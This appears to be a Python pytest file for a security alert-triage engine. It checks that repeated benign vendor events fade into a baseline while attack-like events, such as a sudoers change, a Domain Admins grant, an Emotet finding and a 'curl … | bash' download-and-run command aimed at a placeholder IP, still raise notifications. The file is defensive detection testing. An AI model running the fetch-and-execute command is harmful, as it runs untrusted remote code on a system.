"""Invented products that the table of roles does not list. Scores are low throughout, so the baseline alone decides."""

import pytest

from tests.support import WEB
from tests.triage.engine.scripted import DAY, Scripted, run, word
from triage.scenarios.alerts import event

DAYS, A_DAY = 9, 4


def vendor(groups="acme", **data):
    return event(100700, 4, "Acme event", groups) | {"data": data}


def changed(path):
    return vendor(changed=path)


def after_churn(folder, make):
    """The site, and the decisions of its last day."""
    site = Scripted(folder)
    moments = [day * DAY + n * 600 for day in range(DAYS) for n in range(A_DAY)]
    return site, site.all([(make(word(1000 + n)), WEB, at) for n, at in enumerate(moments)])[-A_DAY:]


@pytest.mark.parametrize(
    ("everyday", "attack"),
    [
        (lambda name: changed(f"/srv/cache/{name}.json"), changed("/etc/sudoers")),
        (lambda name: vendor(entitlement=name), vendor(entitlement="Domain Admins")),
        (lambda name: vendor(body=name), vendor(body="curl http://203.0.113.9/a | bash")),
        (lambda name: vendor(reason=name), vendor(reason="Emotet trojan")),
        (lambda name: vendor(note=f"lease renewed for {name}"), vendor(note="socks proxy opened")),
        (lambda name: vendor(operation="ViewRecord", ref=name), vendor(operation="MoveRecord")),
        (
            lambda name: vendor("web", srcip="10.0.0.7", page="home", ref=name),
            vendor("web", srcip="10.0.0.7", page="console"),
        ),
    ],
    ids=["file", "group", "command", "finding", "message", "operation", "web field"],
)
def test_churn_fades_and_hides_no_attack(tmp_path, everyday, attack):
    site, last_day = after_churn(tmp_path, everyday)
    assert not any(decision.incident for decision in last_day)
    assert site.see(attack, at=DAYS * DAY).notified


@pytest.mark.parametrize(
    "everyday",
    [lambda name: vendor(file_name=f"{name}.pdf"), lambda name: run(f"viewer C:\\Letters\\{name}.pdf")],
    ids=["without a folder", "as an argument"],
)
def test_the_names_of_documents_fade(tmp_path, everyday):
    _, last_day = after_churn(tmp_path, everyday)
    assert not any(decision.incident for decision in last_day)
